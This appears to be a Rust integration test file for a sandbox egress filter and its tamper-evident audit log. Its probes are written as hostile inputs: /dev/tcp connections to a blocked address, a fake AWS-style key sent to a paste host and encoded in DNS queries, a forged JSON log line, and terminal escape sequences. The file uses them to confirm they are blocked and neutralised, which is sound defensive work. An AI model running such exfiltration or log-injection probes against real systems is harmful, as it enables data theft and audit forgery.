//! What records say, what they never hold, and that a change to one is found.

use std::fs;

use egress_tests::{Lab, Network, wait_until};

#[test]
fn a_decision_names_its_agent_policy_rule_and_even_a_short_lived_process() {
    let lab = Lab::new();
    let _docs = lab.site("docs.example");
    let policy = lab.policy("allow: ['docs.example:7']");
    let script = "cp /bin/bash brief; ./brief -c ': >/dev/tcp/docs.example/7; : >/dev/tcp/203.0.113.9/7'";
    for network in Network::BOTH {
        lab.sandbox()
            .policy(policy)
            .network(network)
            .sh(script)
            .output()
            .assert_stderr_has("denied brief (pid ");
    }
    let audit = lab.audit();
    audit.expect_twice("event=connect decision=allow process=brief rule=docs.example:7 host=docs.example");
    audit.expect_twice("event=connect decision=deny process=brief suggestion=203.0.113.9:7");
    for record in audit.matching("event=connect agent=bot uid=4001 check=address") {
        let has = |field: &str| !record[field].is_null();
        assert!(
            ["v", "seq", "time", "prev", "session", "policy", "pid", "ip", "port"].into_iter().all(has),
            "{record}"
        );
    }
}

#[test]
fn a_flow_does_not_wait_for_the_helper_and_is_on_record_even_if_all_die_after_its_first_byte() {
    let lab = Lab::new();
    let _docs = lab.site("docs.example");
    lab.policy("allow: [docs.example:80, {host: docs.example, check: payload}]");
    let daemon = lab.daemon();
    let mut probe = lab.sandbox().probe();
    // The first inspected request fetches the machine's roots.
    probe.expect("https('docs.example')", "200");
    lab.audit().expect("event=close");
    daemon.process().signal(nix::sys::signal::Signal::SIGSTOP);
    // Its threads go on until one of them has taken the signal.
    wait_until("the helper has stopped", || {
        let threads = fs::read_dir(format!("/proc/{}/task", daemon.process().pid())).unwrap();
        let mut states =
            threads.filter_map(|thread| fs::read_to_string(thread.ok()?.path().join("stat")).ok());
        states.all(|state| state.contains(") T "))
    });
    let before = lab.audit().text();
    probe.expect("http('docs.example')", "200").expect("https('docs.example')", "200");
    daemon.kill();
    assert_eq!(lab.audit().text().matches("allow").count(), before.matches("allow").count());

    let _daemon = lab.daemon();
    lab.audit().expect("decision=allow port=80");
    assert_eq!(lab.audit().matching("decision=allow event=request port=443").len(), 2);
}

#[test]
fn tokens_in_paths_and_queries_are_never_stored() {
    let lab = Lab::new();
    let site = lab.site("docs.example");
    let key: String = "AKIA".chars().chain((0..16).map(|n| char::from(b'A' + (n * 7 + 3) % 26))).collect();
    let mut probe = lab.sandbox().allow("docs.example:80").probe();
    for (host, status) in [("docs.example", "200"), ("paste.example", "403")] {
        probe.expect(&format!("http('{host}', '/keys/{key}?session=opensesame', at='docs.example')"), status);
    }
    probe.expect(&format!("rcode([b'{key}', b'leak', b'example'])"), "NXDOMAIN");
    let run = probe.finish();

    assert!(site.server.saw(&key));
    lab.audit().expect("decision=deny host=paste.example");
    for text in [lab.audit().text(), run.stderr].map(|text| text.to_uppercase()) {
        assert!(!text.contains(&key) && !text.contains("OPENSESAME"), "{text}");
    }
}

#[test]
fn newlines_and_terminal_escapes_from_an_agent_stay_text() {
    let lab = Lab::new();
    let mut probe = lab.sandbox().allow("docs.example").probe();
    probe.ok(r"_ = open('/proc/self/comm', 'wb', 0).write(b'\x1b[2J\n\xff\xc2\x9bp')");
    probe.expect(r#"rcode([b'a\n{"event":"forged"}\n', b'\x1b]0;x\x07\r', b'example'])"#, "NXDOMAIN");
    probe.expect("tcp('203.0.113.9')", "EPERM");
    let run = probe.finish();

    let audit = lab.audit();
    assert_eq!((audit.matching("event=dns").len(), audit.matching("decision=deny").len()), (1, 2));
    audit.assert_none("event=forged");
    lab.assert_log_verifies();
    let listing = lab.egress("audit query").output();
    for shown in [&run.stderr, &listing.assert_stdout_has("203.0.113.9").stdout] {
        assert!(!shown.contains(|c: char| c.is_control() && c != '\n'), "{shown:?}");
        assert!(!shown.contains("\n{"), "{shown:?}");
    }
}

#[test]
fn verify_needs_only_the_public_key_and_names_the_first_bad_record() {
    let lab = Lab::new();
    lab.sandbox().allow("docs.example").sh("curl -s https://paste.example").output().assert_code(6);
    lab.assert_nothing_is_left();
    fs::remove_dir_all("/var/lib/egress/keys").unwrap();
    lab.assert_log_verifies();

    let audit = lab.audit();
    let changed = audit.expect("host=paste.example")["seq"].as_u64().unwrap();
    fs::write(&audit.files()[0], audit.text().replacen("paste.example", "other.example", 1)).unwrap();
    let verdict = lab.egress("audit verify").output();
    let said = verdict.assert_code(1).stdout.clone() + &verdict.stderr;
    // A changed line shows in itself or in the `prev` of the next.
    assert!(
        [changed, changed + 1].iter().any(|seq| said.contains(&format!("broken: seq {seq} "))),
        "{verdict}"
    );
}
